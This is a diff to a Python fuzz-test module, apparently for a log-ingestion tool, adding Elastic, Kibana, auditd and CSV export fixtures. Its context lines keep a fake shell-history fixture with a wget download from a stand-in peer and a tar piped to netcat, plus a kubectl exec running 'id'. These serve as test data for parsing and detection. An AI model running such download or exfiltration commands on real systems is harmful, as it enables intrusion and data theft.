@@ -16,7 +16,9 @@ from bench.logs.writer import UNSET, Task
 from tests.ingest.logs.artifacts import logs
 from tests.ingest.logs.artifacts.test_formats import journal_entry
 from tests.ingest.logs.artifacts.test_kubernetes import kubectl_exec
+from tests.ingest.logs.examples import EXAMPLES
 from tests.ingest.logs.test_fuzz import framed, mutated
+from tests.ingest.logs.test_parsed_documents import EXPORTS, SERVICES, parsed_record
 
 ROUNDS = int(os.environ.get("FUZZ_ROUNDS", 30))
 PEER = "192.0.2.7"
@@ -48,6 +50,13 @@ ORIGINALS = {
         | dict(zip(("id.orig_h", "id.orig_p", "id.resp_h", "id.resp_p", "proto"), ENDS, strict=True))
     ),
     "root/.bash_history": f"cd /tmp\n#{logs.START}\nwget {PEER}/x -O y; mv y ~/z\nsudo tar xf a | nc {PEER} 9\n",
+    "elastic.json": EXPORTS["documents"](SERVICES),
+    "kibana.json": EXPORTS["fields"](SERVICES),
+    "kibana.csv": EXPORTS["CSV"](SERVICES),
+    "auditd.json": EXPORTS["documents"](map(parsed_record, EXAMPLES["audit"].splitlines())),
+    "rows.json": json.dumps(
+        {"fields": ["_raw", "_time"], "rows": [[f"Jan 21 10:34:00 web1 {MESSAGES[0][1]}", logs.START]]}
+    ),
     "kube-audit.log": "".join(json.dumps(event) + "\n" for event in kubectl_exec(0, "ann", [PEER], "command=id")),
 }
 
